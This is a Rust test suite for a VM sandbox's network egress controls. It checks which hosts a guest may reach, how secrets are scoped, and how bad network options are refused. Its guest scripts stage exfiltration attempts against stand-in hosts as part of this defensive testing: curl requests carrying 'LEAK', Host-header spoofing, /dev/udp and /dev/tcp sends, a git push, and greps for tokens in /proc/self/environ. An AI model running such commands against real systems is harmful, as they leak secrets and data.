//! What a guest can reach, what it cannot, and what the user sees of that.

use std::fs;
use std::io::Write;
use std::net::TcpListener;
use std::process::{Command, Stdio};

use serde_json::json;

use crate::support::internet::Internet;
use crate::support::server::{Asked, Reply, Server, echo, reply};
use crate::support::{Sandbox, Start};

const SECRET: &str = "made-up-7d3b9f1e5a";
/// `try EXPECTED ARGUMENT...` fails unless curl prints what is expected.
const TRY: &str = r#"try() { want=$1; shift; got=$(curl -sSL "$@" 2>&1) || true
    case $got in *"$want"*) ;; *) echo "curl $*: wanted $want, got $got"; exit 1 ;; esac; }"#;

fn repeat(request: &Asked) -> Reply {
    reply(200, &[], echo(request))
}

/// Serves the sandbox's repository as `git http-backend` does, pushes included.
fn git_server(sandbox: &Sandbox) -> impl Fn(&Asked) -> Reply + use<> {
    let repo = sandbox.repo.clone();
    move |request| {
        if request.uri().path() == "/away" {
            return reply(302, &[("location", "https://refused.test/LEAK")], "");
        }
        let service = request.uri().to_string().rsplit_once("git-").unwrap().1.to_owned();
        let (flags, kind) = if request.method() == "GET" {
            (&["--advertise-refs"][..], "advertisement")
        } else {
            (&[][..], "result")
        };
        let mut git = Command::new("git");
        git.args([&service, "--stateless-rpc"]).args(flags).arg(&repo).env("GIT_PROTOCOL", "version=2");
        let git = git.stdin(Stdio::piped()).stdout(Stdio::piped()).spawn().unwrap();
        git.stdin.as_ref().unwrap().write_all(request.body()).unwrap();
        reply(
            200,
            &[("content-type", &format!("application/x-git-{service}-{kind}"))],
            git.wait_with_output().unwrap().stdout,
        )
    }
}

#[test]
fn downloads_come_in_and_nothing_goes_out() {
    Internet::enter(|internet| {
        let sandbox = Sandbox::new();
        let registry = internet.site("npm.test", "198.51.100.2", |request| match request.uri().path() {
            "/team/a" => {
                let page = json!({"versions": {"1.0.0": {"dist": {"tarball": "https://files.test/a.tgz"}}}});
                reply(200, &[("content-type", "application/json")], page.to_string())
            }
            "/team/moved" => reply(302, &[("location", "https://files.test/signed?s=1")], ""),
            _ => reply(302, &[("location", "https://inner.wild.test/LEAK")], ""),
        });
        let files = internet.site("files.test", "198.51.100.3", repeat);
        let git = internet.site("git.test", "198.51.100.4", git_server(&sandbox));
        let api = internet.site("api.test", "198.51.100.5", repeat);
        let refused = internet.site("refused.test", "198.51.100.6", repeat);
        let inner = internet.site("inner.wild.test", "127.0.0.2", repeat);
        let [service, later] = [(); 2].map(|()| Server::start("127.0.0.1:0", None, repeat));
        let [port, later_port] = [&service, &later].map(|server| server.address.port().to_string());
        fs::write(sandbox.home.join("ca.pem"), internet.certificate()).unwrap();
        let npmrc = "registry=https://npm.test/team/\ncafile=${HOME}/ca.pem\n//npm.test/team/:_authToken=made-up-npm-token\n";
        fs::write(sandbox.home.join(".npmrc"), npmrc).unwrap();

        let script = format!(
            r#"{TRY}
            try tarball https://npm.test/team/a
            try 'GET /a.tgz' -u guest:LEAK https://files.test/a.tgz
            try 'GET /signed' https://npm.test/team/moved
            try 'not an allowed host' https://files.test/LEAK
            try 'only its package registry' https://npm.test/LEAK
            try 'sending to it' -X PUT -d LEAK https://npm.test/team/a
            try 'names another host' -H 'Host: refused.test' https://git.test/LEAK
            try 'names another host' -k --connect-to ::git.test: -H 'Host: git.test' https://refused.test/LEAK
            try 'its address is private' https://npm.test/team/inward
            try 'not an allowed host' https://git.test/away
            try 'not an allowed host' https://LEAK.data.test
            try 'not an allowed host' http://198.51.100.6:443/LEAK
            getent hosts LEAK.refused.test
            bash -c 'echo LEAK > /dev/udp/198.51.100.6/53' 2>&1 | grep unreachable
            bash -c 'cat < /dev/tcp/refused.test/22' | grep 'only HTTP'
            git clone -q https://git.test/repo /tmp/clone; cp /tmp/clone/hello.txt cloned
            git -C /tmp/clone push origin HEAD:LEAK 2>&1 | grep 'sending to it'
            try 'x-key: ******' -H "x-key: $TOKEN" https://api.test/
            try work -d work localhost:{port}
            grep -r made-u[p] ~/.npmrc /etc/npmrc /proc/self/environ && exit 1
            echo ready; until curl -sf localhost:{later_port}/allowed; do sleep 0.2; done"#
        );
        let options = [
            "--json",
            "--allow",
            "git.test,*.wild.test",
            "--secret",
            "TOKEN@api.test",
            "--registry-token",
            "npm.test",
        ];
        let running = sandbox
            .run(&[&options[..], &["--host-port", &port]].concat(), &script)
            .env("TOKEN", SECRET)
            .start()
            .wait_for("ready");
        let host = format!("localhost:{later_port}");
        sandbox.yolo(&["allow", &host, "--remember"]).finish().expect(0).says("may now download from");
        let result = running.finish().expect(0).says("hint: yolo allow --write npm.test --run ");

        assert_eq!(result.stderr.matches("note: refused git.test:443, because the request names").count(), 1);
        assert_eq!(sandbox.sh(&format!("git show {}:cloned", result.attempt()["branch"])), "hello");
        assert_eq!(internet.lookups(), "api.test files.test git.test inner.wild.test npm.test");
        assert_eq!(refused.everything() + &inner.everything(), "");
        for server in [&registry, &files, &git, &api] {
            let arrived = server.everything();
            assert!(!arrived.contains("LEAK") && !arrived.contains("Basic"), "{arrived}");
            assert_eq!(arrived.contains("made-up-npm-token"), server.address == registry.address);
            assert_eq!(arrived.contains(SECRET), server.address == api.address);
        }
        assert_eq!([service.lines(), later.lines()], [["POST /"], ["GET /allowed"]]);
        assert!(result.attempt()["denied"].as_array().unwrap().contains(&json!("refused.test:443")));
        sandbox
            .yolo(&["show"])
            .finish()
            .prints("reached  api.test:443, files.test:443")
            .prints("leak.data.test:443");
        assert_eq!(sandbox.yolo(&["allow"]).finish().stdout, format!("{host}\n"));
        assert_eq!(sandbox.sh("grep -rl made-up ~/.local | wc -l"), "0");
    });
}

#[test]
fn an_open_network_works_through_a_company_proxy() {
    Internet::enter(|internet| {
        let sandbox = Sandbox::new();
        let site = internet.site("web.outside.test", "198.51.100.2", repeat);
        let inner = internet.site("inner.test", "127.0.0.2", repeat);
        let greeter = TcpListener::bind("198.51.100.2:22").unwrap();
        std::thread::spawn(move || greeter.accept().unwrap().0.write_all(b"the server speaks first\n"));
        fs::write(sandbox.home.join("ca.pem"), internet.certificate()).unwrap();
        let script = format!(
            "{TRY}
            try work -d work https://web.outside.test/
            bash -c 'head -1 < /dev/tcp/ssh.outside.test/22' | grep 'speaks first'
            try 'its address is private' https://inner.test/
            bash -c 'cat < /dev/tcp/inner.test/81' | grep 'its address is private'
            try 'cannot reach gone.test:443' https://gone.test/
            env | grep password && exit 1; true"
        );
        let mut run = sandbox.run(&["--net", "open"], &script);
        run.env("https_proxy", internet.proxy("198.51.100.2"))
            .env("SSL_CERT_FILE", sandbox.home.join("ca.pem"));
        run.finish().expect(0).says("the VM can reach any public address");
        assert_eq!([site.lines(), inner.lines()], [vec!["POST /"], vec![]]);
    });
}

#[test]
fn bad_network_options_are_refused_before_any_vm() {
    let sandbox = Sandbox::new();
    for (arguments, complaint) in [
        ("run --allow https://a.test/repo true", "a whole host is allowed, and not a path; write a.test"),
        ("run --net off --allow a.test true", "the network is off"),
        ("run --secret UNSET@a.test true", "the secret UNSET is not set\nhint: export UNSET="),
        ("run --secret A@*.a.test true", "without a wildcard"),
        ("run --host-port 8642 true", "leads to the model"),
        ("task --budget 5 fix", "or dollars, such as 5usd"),
        ("allow a.test", "no run is going in this repository\nhint: yolo allow a.test --remember"),
        ("allow a.test --forget", "is not remembered"),
    ] {
        sandbox.yolo(&arguments.split(' ').collect::<Vec<_>>()).finish().expect(2).says(complaint);
    }
    assert!(sandbox.runs().is_empty());
}
